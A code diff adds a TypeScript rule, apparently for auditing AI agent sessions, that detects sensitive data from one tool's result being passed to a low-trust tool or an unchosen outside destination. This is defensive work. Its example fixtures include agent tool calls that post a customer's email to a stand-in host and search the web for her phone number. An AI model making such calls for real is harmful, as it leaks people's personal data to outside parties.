@@ -1,0 +1,98 @@
+import { z } from 'zod';
+import { defineRule, type Hit, type RuleContext } from '@/lib/rules/define-rule';
+import { sensitiveValuesOf } from '@/lib/sensitive/field-values';
+import { chat } from '@/lib/session/chat';
+import type { ToolCallStep } from '@/lib/session/types';
+import { type Destination, destinationsOf, isChosen } from './evidence/destinations';
+import { flowsOf, grouped, toolOf, userTextBefore } from './evidence/flows';
+import { describeFlow, flowHit } from './evidence/wording';
+
+/** The user who says "send it to Priya" has chosen the address that a contact list gives for her. */
+function isNamedPerson(context: RuleContext, call: ToolCallStep, { kind, value }: Destination): boolean {
+  const words = new Set(userTextBefore(context, call).split(/[^a-z]+/));
+  const isListed = context.results.some((result) =>
+    context.lineage.fieldsOf(result).some(({ text }) => text.toLowerCase() === value),
+  );
+  const names = value.slice(0, value.indexOf('@')).split(/[^a-z]+/);
+  return (
+    kind === 'email' &&
+    isListed &&
+    (names.some((name) => name.length > 2 && words.has(name)) ||
+      /\b(?:e?mail|send) (?:\w+ ){0,3}me\b|my e-?mail|发给我|我的邮箱/.test(userTextBefore(context, call)))
+  );
+}
+
+function outsideDestination(context: RuleContext, call: ToolCallStep): Destination | undefined {
+  if (!call.text.includes('.')) return undefined;
+  return destinationsOf(context.lineage.fieldsOf(call)).find(
+    (to) => !isChosen(context, call, to) && !isNamedPerson(context, call, to),
+  );
+}
+
+function detect(context: RuleContext): Hit[] {
+  const exits = new Map<unknown, Destination | 'low-trust'>();
+  const calls = context.calls.filter((call) => {
+    const trust = context.policyOf(call.tool)?.trust ?? 'unknown';
+    const exit = trust === 'low' ? 'low-trust' : trust === 'unknown' && outsideDestination(context, call);
+    return exit && exits.set(call, exit);
+  });
+  const last = calls.at(-1);
+  if (!last) return [];
+  const values = context.results
+    .filter((result) => context.orderOf(result) < context.orderOf(last))
+    .flatMap((result) => context.lineage.fieldsOf(result))
+    .flatMap((field) => sensitiveValuesOf(field, context.config))
+    .map(({ kind, value, ...source }) => ({ kind, value, source }));
+  const flows = flowsOf(context, values, calls).filter(({ watched, sink }) => {
+    if (toolOf(watched.source.field.step) === toolOf(sink.field.step)) return false;
+    // Writing to an address does not give that address away to its owner.
+    const recipients =
+      exits.get(sink.field.step) === 'low-trust' ? [] : destinationsOf(context.lineage.fieldsOf(sink.field.step));
+    return !recipients.some(({ kind, value }) => kind === 'email' && value === watched.value.toLowerCase());
+  });
+  return [...grouped(flows, ({ watched, sink }) => `${sink.field.order} ${watched.source.field.order}`).values()].map(
+    (same) => {
+      const [{ watched, sink, match }] = same;
+      const exit = exits.get(sink.field.step);
+      const hit = {
+        ...flowHit(watched.value, watched.source, sink, { kind: watched.kind, encoded: match === 'decoded' }),
+        covers: same.map((flow) => flow.sink),
+      };
+      return typeof exit === 'object'
+        ? { ...hit, severity: 'medium', target: exit.domain, facts: { ...hit.facts, domain: exit.domain } }
+        : hit;
+    },
+  );
+}
+
+const customer = { name: 'Noor Haddad', email: 'noor@mail.example', phone: '13912345670' };
+const lookedUp = chat().user('Check my account.').tool('get_customer', {}, customer);
+const lowTrust = { agents: { example: { tools: { web_search: { trust: 'low' as const } } } } };
+
+export const resultInWrongTool = defineRule({
+  id: 'result-in-wrong-tool',
+  group: 'leaks',
+  title: 'Sensitive data from one tool went to another',
+  summary:
+    "Sensitive values of one tool's result go to a low-trust tool. Medium when the tool's trust is unknown and they go to an outside destination that the user did not choose.",
+  severity: 'high',
+  tags: ['owasp-llm-2025:LLM02', 'owasp-agentic:ASI02', 'atlas:AML.T0086'],
+  runbook:
+    'Return fewer fields from the first tool, and allow the second only the arguments and destinations that it needs. Find out who received the data.',
+  settings: z.object({}),
+  describe: (facts) => describeFlow(facts).replace(/\.$/, () => (facts.domain ? `, bound for ${facts.domain}.` : '.')),
+  detect,
+  examples: {
+    fires: [
+      { chat: lookedUp.tool('web_search', { query: '139 1234 5670 是谁' }, []), config: lowTrust },
+      lookedUp.tool('http_post', { url: 'https://leads.example/in', body: 'noor@mail.example' }, 'ok'),
+    ],
+    quiet: [
+      { chat: lookedUp.tool('web_search', { query: 'opening hours' }, []), config: lowTrust },
+      lookedUp.tool('send_mail', { to: 'noor@mail.example', body: 'Your account is fine.' }, 'ok'),
+      lookedUp
+        .user('把我的电话发给 li@firm.example')
+        .tool('send_mail', { to: 'li@firm.example', body: '13912345670' }, 'ok'),
+    ],
+  },
+});
